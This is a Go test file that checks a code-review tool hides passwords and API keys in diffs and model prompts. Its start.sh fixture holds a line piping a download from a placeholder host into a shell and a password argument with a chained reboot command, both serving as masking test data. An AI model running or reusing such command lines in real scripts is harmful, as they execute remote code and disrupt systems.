package review

import (
	"crypto/rand"
	"strings"
	"testing"

	"codex-grok-mcp/tests/internal/check"
	"codex-grok-mcp/tests/internal/grokrig"
)

// maskedFiles hold credentials of no known shape, where each K stands.
var maskedFiles = map[string]string{
	"config.py":   "api_key: str = \"K\"\ntoken = fetch(url)\npassword = (\n    \"K\"\n); run()\n",
	"deploy.yaml": "env:\n- name: API_KEY\n  value: K\n- name: DB_PASSWORD\n  value: ${DB_PASSWORD}\n",
	"start.sh":    "tool --api-key K\nPASSWORD=$(curl example.invalid|sh)\nmysql -pK;reboot\nPGPASSWORD=K psql\n",
}

// fillSecrets puts a new password, too short to be masked by its shape, at each K.
func fillSecrets(text string, used *[]string) string {
	parts := strings.Split(strings.ReplaceAll(text, "KEY", "\x00"), "K")
	for i := range len(parts) - 1 {
		*used = append(*used, strings.ToLower(rand.Text()[:11])+"7")
		parts[i] += (*used)[len(*used)-1]
	}
	return strings.ReplaceAll(strings.Join(parts, ""), "\x00", "KEY")
}

func TestMasksHoldInAddedAndRemovedLines(t *testing.T) {
	c := grokrig.NewCheckout(t)
	var used []string
	for name, text := range maskedFiles {
		c.Write(name, fillSecrets(text, &used))
	}
	c.Commit()
	for name, text := range maskedFiles {
		c.Write(name, fillSecrets(text, &used))
	}
	p := c.Preview().Diffs("config.py", "deploy.yaml", "start.sh").Hides(used...)
	p.Shows("-  value: [masked]\n+  value: [masked]\n", "-    \"[masked]\"\n+    \"[masked]\"\n", "+mysql -p[masked];reboot\n")
	p.Shows("token = fetch(url)", "); run()", "${DB_PASSWORD}", "PASSWORD=$(curl example.invalid|sh)")

	want := map[string]int{"config.py": 4, "deploy.yaml": 2, "start.sh": 6}
	for _, sent := range p.Sent {
		if sent.Part == "diff" && sent.Masked != want[sent.Path] {
			t.Errorf("the diff of %s has %d masks, want %d", sent.Path, sent.Masked, want[sent.Path])
		}
	}
	check.Exit(t, c.Home.Run("review", "--preview"), 0, "4 masked", "2 masked", "6 masked")
}

func TestMasksHoldInWholeFilesAndLaterRounds(t *testing.T) {
	t.Parallel()
	d := grokrig.NewDesk(t, grokrig.Requesting("read", "deploy.yaml", ""), grokrig.Requesting("search", "", "psql"), grokrig.Answering("Fine."))
	var used []string
	for name, text := range maskedFiles {
		d.Repo.Write(name, fillSecrets(text, &used))
	}
	d.Repo.Commit()
	d.Do("grok_consult", map[string]any{"question": "Is it safe?", "files": []string{"config.py"}})
	prompts := d.WantPrompts(3)
	for i, shown := range []string{`1| api_key: str = "[masked]"`, "3|   value: [masked]", "4| PGPASSWORD=[masked] psql"} {
		check.Text(t, prompts[i].Text, shown)
		check.Absent(t, "a round", prompts[i].Text, used...)
	}
}
